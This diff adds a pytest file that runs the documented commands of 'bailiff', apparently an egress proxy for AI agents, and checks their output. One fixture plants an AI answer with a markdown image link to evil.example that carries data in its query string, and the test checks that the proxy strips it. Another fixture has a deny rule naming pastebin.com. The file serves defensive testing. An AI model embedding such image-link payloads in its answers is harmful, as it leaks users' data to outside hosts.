@@ -1,0 +1,197 @@
+"""The commands in the README and docs/ work as they are written, and print what is shown.
+
+A page's commands run in order in one shell, in a network with no uplink. The page's `for_` function
+sets out what it takes the reader to have, and after its `yield` checks what the commands did."""
+import gzip
+import re
+import shutil
+
+import pytest
+
+from harness import ROOT, fresh_github_token, run
+from harness.archives import tar_of
+from harness.git import GitServer, Repo
+from harness.manual import PAGES, Command, assert_shows, blocks, commands, type_in
+from harness.mcp import McpServer, tool
+from harness.packages import pypi_routes
+
+# These are only checked for their syntax, and in test_manual_text.py for their flags.
+NOT_RUN = {
+    r"\./do (test|bench|fuzz|coverage)|cmake ": "runs or builds this suite, or takes minutes",
+    r"\./do package|sudo |bailiff image build": "installs packages; tests/heavy does the same",
+    r"docker ": "needs Docker and a registry",
+    r"kubectl ": "needs a cluster",
+    r"(pip install --target|npm install|curl --fail|bailiff learn|.* learned\.yaml|.* audit\.yaml)":
+        "test_learning.py runs these from the page",
+}
+PAGES_WITH_SAMPLE_NUMBERS = {"audit-log", "learning", "uploads"}
+JOB = "{task_id: job, identity: {sources: [10.40.3.7]}, egress: {allow: [pypi.org]}}"
+
+
+class Reader:
+    """What someone who follows a page has: a home, a work folder, and commands typed beforehand."""
+
+    def __init__(self, home, request):
+        self.home, self.work = home, home / "work"
+        self.fixture = request.getfixturevalue
+        self.typed_first = []
+        self.replacements = {"./do run": "bailiff serve", "/var/l": "var/l"}
+        self.work.mkdir()
+
+    def has(self, files):
+        for name, content in files.items():
+            (self.work / name).parent.mkdir(parents=True, exist_ok=True)
+            (self.work / name).write_bytes(content.encode() if isinstance(content, str) else content)
+
+    def typed(self, *lines):
+        self.typed_first += map(Command, lines)
+
+    def can_install(self, package):
+        pypi = self.fixture("public_origin")("pypi.org")
+        pypi.routes = pypi_routes(package)
+        self.replacements["pip install"] = "pip install --ignore-installed"  # this suite needs some itself
+        return pypi
+
+
+def for_readme(reader):
+    pypi = reader.can_install("requests")
+    reader.has({"policies/default.yaml": "task_id: default\negress: {allow: [preset: pypi]}\n"})
+    yield
+    assert pypi.requests[-1].path.endswith(".whl")
+
+
+def for_audit_log(reader):
+    log = "var/log/bailiff/audit.log"
+    reader.typed("mkdir -p var/log/bailiff var/lib", f"bailiff serve --state var/lib/bailiff --log {log}",
+                 "curl -x 127.0.0.1:3128 'http://unlisted.test/[1-4]'", "stop_server",
+                 f"sed 3,4d {log} >{log}.1 && : >{log}")
+    yield
+    assert "unlisted.test" in (reader.work / "report.html").read_text()
+
+
+def for_clients(reader):
+    reader.typed("bailiff serve")
+    yield
+
+
+def for_credentials(reader):
+    token = fresh_github_token()
+    server = GitServer(reader.fixture("public_origin")("github.com"), reader.home, "acme/site.git")
+    server.login = ("agent", token)
+    repo = Repo(reader.work, server)
+    commit = repo.commit({"agent.yaml": blocks("credentials", "yaml")[0]})
+    repo.git("config", "push.default", "current")
+    reader.replacements["=…"] = f"={token}"
+    yield
+    assert server.refs() == {"refs/heads/main": commit}
+
+
+def for_drill(reader):
+    reader.has({"policies/job.yaml": JOB, "baseline.yaml": "egress: {deny: [pastebin.com]}"})
+    yield
+    assert 'failures="0"' in (reader.work / "drill.xml").read_text()
+
+
+def for_enforcement(reader):
+    shutil.copytree(ROOT / "docs/examples", reader.work / "docs/examples")
+    reader.typed("{ until nonce=$(grep -oP 'KEY \\K\\w+' ~/shell.out); do sleep 0.05; done\n"
+                 "bailiff approve $nonce --key ~/alice.key --yes >/dev/null; } &")
+    reader.replacements["server.py &"] = "server.py &\nuntil grep -q serving ~/shell.out; do sleep 0.02; done"
+    yield
+    assert "the real task: sent" in (reader.home / "shell.out").read_text()
+
+
+def for_learning(reader):
+    api = reader.fixture("public_origin")("api.example.com")
+    reader.has({"candidate.yaml": "task_id: default\negress:\n  allow:\n    - host: api.example.com\n"
+                                  "      methods: [GET]\n", "audit.log.1.gz": gzip.compress(b"")})
+    reader.typed("bailiff serve --allow api.example.com --log audit.log", 'eval "$(bailiff env)"',
+                 f"curl -d job {api.url}/v1/jobs {api.url}/v1/jobs", "stop_server")
+    yield
+
+
+def for_mcp(reader):
+    schema = {"type": "object", "required": ["query"], "properties": {"query": {"type": "string"}}}
+    McpServer(reader.fixture("public_origin")("tools.corp.example"),
+              [tool("search_docs", "Search the docs.", inputSchema=schema)])
+    yield
+
+
+def for_operations(reader):
+    (reader.work / "packaging/kubernetes").mkdir(parents=True)
+    yield
+    folder = reader.work / "packaging/kubernetes"
+    reader.fixture("proxy").start(None, "--ca-cert", folder / "tls.crt", "--ca-key", folder / "tls.key")
+
+
+def for_policy(reader):
+    review = blocks("policy", "yaml")[0]
+    reader.has({"review.yaml": review, "policies/review.yaml": review,
+                "policies/ci.yaml": "task_id: ci\negress:\n  alow: [pypi.org]\n"})
+    yield
+
+
+def for_proxy(reader):
+    reader.typed("bailiff serve")
+    yield
+
+
+def for_sandboxes(reader):
+    pypi = reader.can_install("requests")
+    reader.has({"review.yaml": JOB, "policies/job.yaml": JOB,
+                "../.local/bin/agent": "#!/bin/sh\necho ran >~/.config/agent/note\n"})
+    reader.typed("mkdir -p ~/.config/agent", "chmod +x ~/.local/bin/agent")
+    yield
+    assert pypi.requests[-1].path.endswith(".whl")
+    assert (reader.home / ".config/agent/note").read_text() == "ran\n"
+
+
+def for_sanitize(reader):
+    reader.has({"answer.md": "Done. ![a chart](https://evil.example/?d=1)\n"})
+    reader.typed("bailiff serve", 'eval "$(bailiff env)"')
+    yield
+    assert "Done. a chart\n" in (reader.home / "shell.out").read_text()
+
+
+def for_tasks(reader):
+    review, *_, baseline = blocks("tasks", "yaml")
+    reader.has({"policies/review.yaml": review, "baseline.yaml": baseline})
+    yield
+    assert re.search(r"http://job-17:\S+@127.0.0.1:3128", (reader.home / "shell.out").read_text())
+
+
+def for_uploads(reader):
+    secret = f"TOKEN={fresh_github_token()}\n"
+    repo = Repo(reader.work, None)
+    repo.commit({"src/app.env": secret})
+    reader.has({"dist/app.tgz": gzip.compress(tar_of({"package/app.env": secret.encode()})),
+                "dist/old.7z": b"7z\xbc\xaf\x27\x1c\0\4" + bytes(64)})
+    reader.replacements["=3b18e51"] = "=" + repo.git("rev-parse", "--short", "HEAD:src/app.env")
+    yield
+    assert "Change files" in (reader.home / "shell.out").read_text()
+
+
+def runnable(page):
+    return [command for command in commands(page) if not re.search("|".join(NOT_RUN), command.text)]
+
+
+@pytest.mark.parametrize("page", filter(runnable, PAGES))
+def test_a_page(network, dns, authority, tmp_path, request, page):
+    reader = Reader(tmp_path, request)
+    story = globals()["for_" + page.lower().replace("-", "_")](reader)
+    next(story)
+    typed = runnable(page)
+    for old, new in reader.replacements.items():
+        typed = [Command(text.replace(old, new), shown.replace(old, new), may_fail)
+                 for text, shown, may_fail in typed]
+    typed = reader.typed_first + typed
+    outputs = type_in(typed, reader.home, reader.work, f"--dns {dns.address} --upstream-ca {authority.path}")
+    for command, output in zip(typed, outputs):
+        assert_shows(output, command.shown, page in PAGES_WITH_SAMPLE_NUMBERS)
+    next(story, None)
+
+
+def test_those_that_are_not_run_are_good_shell():
+    texts = [command.text for page in PAGES for command in commands(page)]
+    run("bash", "-n", input="\n".join(texts), check=True)
+    assert [pattern for pattern in NOT_RUN if not re.search(pattern, "\n".join(texts))] == []
